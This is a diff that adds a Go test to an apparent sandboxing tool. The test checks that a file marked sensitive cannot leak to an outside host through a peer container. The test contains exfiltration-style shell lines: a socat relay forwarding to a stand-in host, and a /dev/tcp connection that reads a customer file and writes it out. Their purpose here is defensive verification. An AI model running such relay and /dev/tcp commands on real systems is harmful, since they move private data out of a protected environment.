@@ -183,3 +183,27 @@ func TestTheSensitiveMarkTravelsBetweenPeers(t *testing.T) {
 		}
 	}
 }
+
+// The server pipes what it gets to a host outside, on a connection that is open by the time that the file is read.
+func TestNoSensitiveByteWinsARaceThroughAPeer(t *testing.T) {
+	t.Parallel()
+	const races = 20
+	w := newWorld(t)
+	w.needs("socat")
+	n := w.internet()
+	outside, file := n.serveTally("sink.example.test"), w.write("customers/list", "~~~~\n")
+	w.peerGroup(
+		[2]string{"holder", fmt.Sprintf("x-zariba: {files: {read: [%q], sensitive: [%[1]q]}}", file)},
+		[2]string{"relay", fmt.Sprintf("x-zariba: {extends: [%q], network: {allow: [{host: sink.example.test, protocol: tcp, port: 7000}]}}",
+			strings.TrimPrefix(n.policy(""), "--policy="))})
+	w.inMember("relay", `socat TCP-LISTEN:7100,fork TCP:sink.example.test:7000 &>/dev/null & until : </dev/tcp/127.0.0.1/7100; do sleep 0.05; done`).exits(0)
+	for range races {
+		w.inMember("holder", `exec 3<>/dev/tcp/relay/7100; echo clean >&3; read <&3; read line <`+file+`; echo $line >&3; cat <&3; true`).exits(0).prints("")
+		for _, service := range []string{"holder", "relay"} {
+			w.zariba("release", "g/"+service, "--sensitive").exits(0)
+		}
+	}
+	if leaked, clean := outside.leaked.Load(), outside.clean.Load(); leaked > 0 || clean != races {
+		w.Errorf("%d bytes have left, and %d of %d plain lines", leaked, clean, races)
+	}
+}
